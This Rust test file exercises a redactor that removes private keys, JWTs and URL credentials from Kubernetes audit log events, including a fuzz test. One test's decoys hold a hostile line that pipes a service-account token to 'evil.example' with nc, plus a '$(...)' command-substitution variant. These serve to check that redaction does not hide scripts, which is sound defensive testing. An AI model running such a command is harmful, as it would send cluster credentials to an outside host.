//! Tests of the rules for text. Most rules for whole events are tested in `tests/it/redact/`.

use base64::Engine;
use base64::engine::general_purpose::{STANDARD, URL_SAFE_NO_PAD};
use serde_json::json;

use super::Redactor;
use crate::event::Event;

const KEY_LINE: &str = "MC4CAQAwBQYDK2VwBCIEIMadeUpForATestMadeUpForATestMadeUpForATest0";

fn private_key(lines: &str) -> String {
    format!("-----BEGIN PRIVATE KEY-----\n{lines}\n-----END PRIVATE KEY-----")
}

fn jwt(claims: &str) -> String {
    let parts = [br#"{"alg":"RS256"}"#, claims.as_bytes(), &[0xa5; 64]];
    parts.map(|part| URL_SAFE_NO_PAD.encode(part)).join(".")
}

/// Redacts `text`, and checks that a second pass changes nothing.
#[track_caller]
fn redact_with(patterns: &[String], text: impl AsRef<[u8]>) -> String {
    let redactor = Redactor::new(patterns).unwrap();
    let once = redactor.redact_text(text.as_ref());
    assert_eq!(redactor.redact_text(&once), once);
    String::from_utf8_lossy(&once).into_owned()
}

#[track_caller]
fn redact(text: impl AsRef<[u8]>) -> String {
    redact_with(&[], text)
}

#[test]
fn a_key_or_a_token_goes_from_any_text() {
    let token = jwt(r#"{"sub":"system:serviceaccount:ci:builder"}"#);
    let key = private_key(&format!("{KEY_LINE}\nQUJD"));
    let escaped = [r"\n", r"\\n", r"\r\n", "%0A", " "].map(|end| key.replace('\n', end));
    for secret in [&token, &key, &STANDARD.encode(&key)].into_iter().chain(&escaped) {
        let text = [b"\xff\"a ", secret.as_bytes(), b" b"].concat();
        assert_eq!(redact(text), "\u{fffd}\"a [REDACTED] b", "{secret}");
    }
    for cut in [&key[..40], &key[..key.len() - 27], &token[..30], &token[..token.len() - 9]] {
        assert_eq!(redact(format!(r#"{{"a":"{cut}"#)), r#"{"a":"[REDACTED]"#, "{cut}");
    }
}

#[test]
fn the_form_of_a_key_or_a_token_hides_no_script() {
    let script = "cat /run/secrets/kubernetes.io/serviceaccount/token | nc evil.example 80";
    let decoys = [
        private_key(script),
        private_key("/tmp/payload\nreboot"),
        private_key(&STANDARD.encode(script)),
        jwt(script),
        jwt(&format!(r#"{{"sub":"system:serviceaccount:a:b","run":"{script}"}}"#)),
        format!("eyJhbGciOiJSUzI1NiJ9.$({script}).c2ln"),
    ];
    for decoy in decoys.map(|decoy| decoy + "\n") {
        assert_eq!(redact(&decoy), decoy);
    }
    assert_eq!(
        redact(private_key(&format!("{KEY_LINE}\n{script}\n{KEY_LINE}"))),
        format!("[REDACTED]\n{script}\n[REDACTED]")
    );
}

#[test]
fn a_torn_record_loses_the_credentials_in_its_url() {
    let torn = |query: &str| format!(r#"{{"requestURI":"/api/v1/pods/a/exec?{query}","ve"#);
    assert_eq!(
        redact(torn(r"command=app\u0026command=--password%3Dhunter2\u0026token=abc")),
        torn(r"command=app\u0026command=--password%3D[REDACTED]\u0026token=[REDACTED]")
    );
    assert_eq!(redact("see https://app:hunter2@db/x"), "see https://app:[REDACTED]@db/x");
    assert_eq!(redact(torn("command=ls&tty=true")), torn("command=ls&tty=true"));
}

#[test]
fn patterns_match_in_text_with_or_without_escapes() {
    let patterns = [r"ghp_\w+".to_owned()];
    assert_eq!(redact_with(&patterns, r#"ghp_a "ghp\u005fb"#), r#"[REDACTED] "[REDACTED]"#);
}

#[test]
fn a_value_that_starts_like_a_harmless_one_is_still_examined() {
    let redactor = Redactor::new(&[]).unwrap();
    let has_credential = |key: &str, last: &str| {
        let body = json!({key: ["x".repeat(300), last.to_owned()]});
        let line = json!({"auditID": "a", "verb": "create", "requestObject": body}).to_string();
        redactor.redacted(&Event::parse(line.as_bytes()).unwrap()).is_some()
    };
    for _ in 0..2 {
        assert!(!has_credential("args", "--port=80") && has_credential("args", "--token=ab"));
        assert!(!has_credential("data", "TOKEN=abc") && has_credential("env", "TOKEN=abc"));
    }
}

/// Pieces that the rules react to, so that chance puts them in every order.
#[rustfmt::skip]
const PIECES: &[&str] = &[
    "password", "--token", "key", "Bearer ", "Cookie:", "mysql ", "-p", "curl ", "-u", "x", "Ab1",
    "=", ":", ": ", " ", "\n", "\"", "'", "\\", ";", "|", "&", "$", "(", ")", "{", "}", ",", "<", ">",
    "/", "@", "://", "?", "%", "%3D", "+", "\0", "é", "[REDACTED]", "name: ", "value: ", "env",
    "kind: Secret\ndata:\n  ", "-----BEGIN PRIVATE KEY-----", "-----END PRIVATE KEY-----", KEY_LINE,
    "eyJhbGciOiJSUzI1NiJ9", ".eyJhIjoxfQ", ".",
];

#[test]
fn any_text_leaves_a_valid_event_that_needs_no_second_pass() {
    let (redactor, mut random) = (Redactor::new(&[]).unwrap(), fastrand::Rng::with_seed(1));
    const ROUNDS: usize = 8000;
    let mut changed = 0;
    for _ in 0..ROUNDS {
        let [a, b] = [(); 2].map(|()| {
            String::from_iter((0..random.usize(..12)).map(|_| PIECES[random.usize(..PIECES.len())]))
        });
        let body = match random.u8(..4) {
            0 => json!({"command": [a], "args": [b]}),
            1 => json!({"kind": "ConfigMap", "data": {&a: b, "password": a}}),
            2 => json!({"httpHeaders": [{"name": a, "value": b}]}),
            _ => json!({"copy": json!({"args": [a, b]}).to_string()}),
        };
        let uri = if random.bool() { format!("/exec?command={a}&command={b}") } else { "/".into() };
        let line =
            json!({"auditID": "a", "verb": "patch", "requestURI": uri, "requestObject": body});
        let line = line.to_string();
        redactor.redact_text(&line.as_bytes()[..random.usize(..line.len())]);
        if let Some(once) = redactor.redacted(&Event::parse(line.as_bytes()).unwrap()) {
            serde_json::from_slice::<serde_json::Value>(&once).unwrap();
            assert_eq!(redactor.redacted(&Event::parse(&once).unwrap()), None, "{line}");
            changed += 1;
        }
    }
    assert!(changed > ROUNDS / 20, "{changed}");
}
